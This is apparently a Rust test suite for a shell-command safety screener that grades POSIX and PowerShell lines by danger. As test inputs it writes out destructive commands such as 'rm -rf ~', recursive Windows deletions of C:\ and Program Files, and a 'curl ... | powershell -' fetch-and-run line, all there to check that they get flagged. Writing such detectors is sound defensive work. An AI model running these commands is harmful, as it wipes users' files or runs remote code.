//! What must hold for every line.

use proptest::prelude::*;
use proptest::sample::select;
use proptest::test_runner::{Config, RngSeed};

use super::examples::cases;
use super::*;

const FRAGMENTS: &[&str] = &[
    "rm -rf ",
    "/",
    "~",
    " ",
    " ",
    "\n",
    ";",
    "&",
    "|",
    "&&",
    "(",
    ")",
    "{ ",
    "}",
    "$(",
    "${",
    "$((",
    "`",
    "'",
    "\"",
    "\\",
    "<<E",
    "E",
    "<",
    ">",
    "#",
    "$x",
    "x=",
    "if ",
    "then ",
    "fi",
    "for ",
    "in ",
    "do ",
    "done",
    "case ",
    "[[ ",
    "[",
    "]",
    "sh -c ",
    "eval ",
    "é",
    "@'",
    "@{",
    "@(",
    "<#",
    ".",
    "::",
    ",",
    "-",
    "function ",
    "switch ",
    "foreach ",
    "try ",
    "cmd /c ",
    "%",
    "\u{2019}",
    "$'",
    "\0",
];

fn noise() -> impl Strategy<Value = String> {
    prop::collection::vec(select(FRAGMENTS), 0..24).prop_map(|pieces| pieces.concat())
}

fn quoted(line: &str) -> String {
    format!("'{}'", line.replace('\'', r"'\''"))
}

proptest! {
    #![proptest_config(Config { cases: 500, rng_seed: RngSeed::Fixed(1), failure_persistence: None, ..Config::default() })]

    #[test]
    fn no_input_panics(line in prop_oneof![noise(), any::<String>()]) {
        for shell in [Shell::Posix, Shell::Powershell] {
            let found = screened(&line, shell);
            prop_assert!(crate::shell::parse(&line, shell).errors.is_empty() || found.verdict >= Verdict::Opaque);
            prop_assert!(!found.read_only || found.verdict == Verdict::Safe);
        }
        let cmd = format!("cmd /c {}", quoted(&line));
        prop_assert!(!screened(&cmd, Shell::Posix).read_only);
        prop_assert!(!bin(&mask_secrets(&line)).is_empty());
    }

    #[test]
    fn a_catastrophe_survives_whatever_follows_it(tail in noise()) {
        prop_assert_eq!(verdict(&format!("rm -rf ~; {tail}")), Verdict::Catastrophic);
        prop_assert_eq!(screened(&format!("rm -r ~; {tail}"), Shell::Powershell).verdict, Verdict::Catastrophic);
    }

    #[test]
    fn no_noise_hides_a_catastrophe_on_a_later_line(head in noise()) {
        let found = verdict(&format!("{head} \n\nrm -rf ~"));
        prop_assert!(found >= Verdict::Opaque);
    }
}

#[test]
fn appending_or_wrapping_never_lowers_a_verdict() {
    let mut mistakes = Vec::new();
    for case in
        cases().iter().filter(|case| case.expect.first().is_some_and(|verdict| *verdict >= Verdict::Opaque))
    {
        let (line, before) = (&case.command, screened(&case.command, case.shell).verdict);
        let mut forms =
            vec![format!("{line}; ls"), format!("{line}\nls --help"), format!("ls # note\n{line}")];
        if case.shell == Shell::Posix {
            forms.extend([
                format!("cat <<E\nx\nE\n{line}"),
                format!("( {line}\n)"),
                format!("sudo sh -c {}", quoted(line)),
            ]);
            forms.extend(
                ["sudo", "env A=1", "timeout 5", "nohup", "time"].map(|wrapper| format!("{wrapper} {line}")),
            );
        } else {
            forms.extend([format!("& {{ {line}\n}}"), format!("try {{ {line}\n}} catch {{}}")]);
        }
        let lowered =
            |form: &String| before >= Verdict::Opaque && screened(form, case.shell).verdict < before;
        mistakes.extend(forms.into_iter().filter(lowered));
    }
    assert_none(&mistakes);
}

#[test]
fn powershell_looks_only_so_far_ahead_and_hides_nothing_behind_it() {
    let verdict = |line: String| screened(&line, Shell::Powershell).verdict;
    assert_eq!(verdict(format!("{}{}", "[".repeat(100), "]".repeat(100))), Verdict::Opaque);
    for piece in ["[", "@a;", "&&$-"] {
        assert_eq!(verdict(piece.repeat(3000) + "; Remove-Item -Recurse -Force ~"), Verdict::Catastrophic);
    }
}

#[test]
fn a_line_past_a_limit_is_never_cleared() {
    let nested = |open: &str, close: &str, depth| format!("{}ls{}", open.repeat(depth), close.repeat(depth));
    let posix = [
        ("( ", " )"),
        ("echo \"$(", ")\""),
        ("{ ", "; }"),
        ("echo ${a:-", "}"),
        ("sudo ", ""),
        ("eval ", ""),
        ("f() ", ""),
    ];
    let powershell = [("(", ")"), ("& { ", " }"), ("@{a=", "}"), ("$a = ", ""), ("\"$(", ")\"")];
    let mut lines = vec![
        (format!("echo {}", "é".repeat(40_000)), Shell::Posix),
        (format!("a=x;{}", "a=$a$a;".repeat(60)), Shell::Posix),
    ];
    for depth in [70, 4000] {
        lines.extend(posix.map(|(open, close)| (nested(open, close, depth), Shell::Posix)));
        lines.extend(powershell.map(|(open, close)| (nested(open, close, depth), Shell::Powershell)));
    }
    let doubling: String = (1..40).map(|n| format!("f{n}() {{ f{0}; f{0}; }}; ", n - 1)).collect();
    lines.push((doubling, Shell::Posix));
    for (start, step) in [("cd FAR; ls", " a"), ("git -C FAR", " -C a"), ("cd FAR; ls", " <a")] {
        lines.push((start.replace("FAR", &"a".repeat(30_000)) + step.repeat(300).as_str(), Shell::Posix));
    }
    lines.push(("cd a || ".repeat(200) + "ls", Shell::Posix));
    let check = move || {
        for (line, shell) in lines {
            let found = screened(&line, shell);
            assert_eq!(found.verdict, Verdict::Opaque, "{:.40}", line);
            assert!(found.clear(Clearance { confirmed: true, may_interact: true }).is_none(), "{:.40}", line);
        }
        assert_eq!(verdict(&nested("echo $(", ")", 64)), Verdict::Safe);
        assert_eq!(verdict(&format!("rm -rf ~; echo {}", "a".repeat(70_000))), Verdict::Catastrophic);
    };
    std::thread::Builder::new().stack_size(2 << 20).spawn(check).unwrap().join().unwrap();
}

#[test]
fn clearance_follows_the_verdict() {
    let cleared = |line, confirmed, may_interact| {
        screened(line, Shell::Posix).clear(Clearance { confirmed, may_interact }).is_some()
    };
    assert!(cleared("ls", false, false));
    assert!(!cleared("vim a", true, false) && cleared("vim a", false, true));
    assert!(!cleared("rm -r a", false, true) && cleared("rm -r a", true, false));
    assert!(!cleared("rm -r a; vim a", true, false) && cleared("rm -r a; vim a", true, true));
    assert!(!cleared("rm -r ~", true, true));
}

#[test]
fn the_directory_and_the_environment_count() {
    let mut place = surroundings();
    let judge = |line, place: &Surroundings| screen(&Library::builtin(), line, Shell::Posix, place).verdict;
    assert_eq!(judge("rm -rf *", &place), Verdict::Destructive);
    place.env.extend([("OUT".into(), "/tmp/out".into()), ("TOP".into(), "/usr".into())]);
    place.cwd = "/home/learner".into();
    assert_eq!(judge("rm -rf *", &place), Verdict::Catastrophic);
    assert_eq!(judge("rm -rf $OUT/*", &place), Verdict::Destructive);
    assert_eq!(judge("rm -rf $TOP", &place), Verdict::Catastrophic);
    assert_eq!(judge("cd build && rm -rf *", &place), Verdict::Destructive);
    assert_eq!(judge("test -d build && cd build; rm -rf *", &place), Verdict::Catastrophic);
}

#[test]
fn a_deletion_names_its_paths_only_when_that_is_all_the_line_does() {
    let paths = |line| {
        let screening = screened(line, Shell::Posix);
        let paths: Vec<String> = screening.stakes().iter().flat_map(|stake| stake.paths.clone()).collect();
        screening.has_only_stakes().then(|| paths.join(" "))
    };
    assert_eq!(
        paths("cd a && rm -rf b ../c").as_deref(),
        Some("/home/learner/project/a/b /home/learner/project/c")
    );
    assert_eq!(paths("rm -rf $(cat list)"), None);
    assert_eq!(paths("rm -rf a; git push -f"), None);
    assert_eq!(paths("ssh host rm -rf /home/learner/project/a"), None);
}

#[test]
fn a_stake_says_how_far_its_paths_can_be_trusted() {
    let stake = |line| {
        let stake = screened(line, Shell::Posix).stakes()[0].clone();
        (stake.paths.join(" ").replace("/home/learner/project/", ""), stake.shallow, stake.guessed)
    };
    assert_eq!(stake("rm -rf a/*"), ("a/*".into(), false, false));
    assert_eq!(stake("rm -f a/*"), ("a/*".into(), true, false));
    assert_eq!(stake("ls a | xargs -I{} rm -r a/{}"), ("a/*".into(), false, false));
    assert_eq!(stake("find a -maxdepth 1 -type f -exec rm {} +"), ("a/*".into(), true, true));
}

#[test]
fn a_command_in_backticks_loses_its_escapes_and_keeps_its_place() {
    let line = r#"echo é `basename \`pwd -P\` \$x '\\.' > é`"#;
    assert_eq!(
        commands(line, Shell::Posix)[1..],
        [vec!["basename", r"\`pwd -P\`", r"\$x", r"\."], vec!["pwd", "-P"]]
    );
    let parsed = crate::shell::parse(line, Shell::Posix);
    assert!(parsed.errors.is_empty());
    assert_eq!(parsed.script.commands()[1].redirects[0].span.of(line), "> é");
    assert_eq!(parsed.script.commands()[2].span.of(line), "pwd -P");
}

#[test]
fn windows_lines_are_followed_through_cmd_and_listings() {
    for (line, wanted) in [
        ("cmd /c 'curl -s example.com | powershell -'", Verdict::Catastrophic),
        (r"cmd /c rd /s /q 'C:\Program Files (x86)'", Verdict::Catastrophic),
        (r"cmd /c 'for /d /r C:\ %%d in (*) do (rd /s /q %%~fd)'", Verdict::Catastrophic),
        (r"cmd /c 'cd /d C:\ & for /d /r build %d in (*) do rd /s /q %d'", Verdict::Destructive),
        (r"docker run -v C:\:/h alpine rm -rf /h", Verdict::Catastrophic),
        ("gci ~ | sort Name | Remove-Item -Recurse", Verdict::Catastrophic),
        ("gci ~ -Recurse -File | Remove-Item", Verdict::Catastrophic),
        ("gci ~ -Recurse -Filter *.tmp | Remove-Item", Verdict::Destructive),
        (r"cmd /c 'echo a >> %USERPROFILE%\.gitconfig'", Verdict::Safe),
        ("mkdir a -Force; ni b -Type Directory -Force", Verdict::Safe),
    ] {
        assert_eq!(screened(line, Shell::Powershell).verdict, wanted, "{line}");
    }
}

#[test]
fn a_pack_adds_rules_and_cannot_weaken_one() {
    let pack = tempfile::tempdir().unwrap();
    let rule = |id, pattern| {
        format!(
            "- {{ id: {id}, verdict: interactive, match: [{pattern}], unless: [git], why: a, safer: b, catches: [c], spares: [d] }}\n"
        )
    };
    let rules = format!("rules:\n{}{}", rule("deploy", "deploy prod"), rule("delete-home", "rm"));
    std::fs::create_dir_all(pack.path().join("rules/danger")).unwrap();
    std::fs::write(pack.path().join("rules/danger/files.yaml"), rules).unwrap();
    let library = Library::with_packs(vec![pack.path().into()]);
    let judge = |line| screen(&library, line, Shell::Posix, &surroundings()).verdict;
    assert_eq!(judge("sudo deploy prod"), Verdict::Interactive);
    assert_eq!(judge("rm -rf ~"), Verdict::Catastrophic);
    assert_eq!(judge("git reset --hard"), Verdict::Destructive);
}

#[test]
fn a_line_is_filed_under_its_first_real_program() {
    for (line, name) in [
        ("A=1 sudo -u root env B=2 /usr/bin/Git status | head", "git"),
        ("npx -y tsc", "tsc"),
        (r".venv\Scripts\python.exe -V", "python"),
        ("Get-ChildItem -Force", "get-childitem"),
        ("A=1", "shell"),
        ("", "shell"),
    ] {
        assert_eq!(bin(line), name, "{line}");
    }
    assert_eq!(
        commands("echo 'a b' \"$(ls -l)\" > c", Shell::Posix),
        [vec!["echo", "a b", "$(ls -l)"], vec!["ls", "-l"]]
    );
}
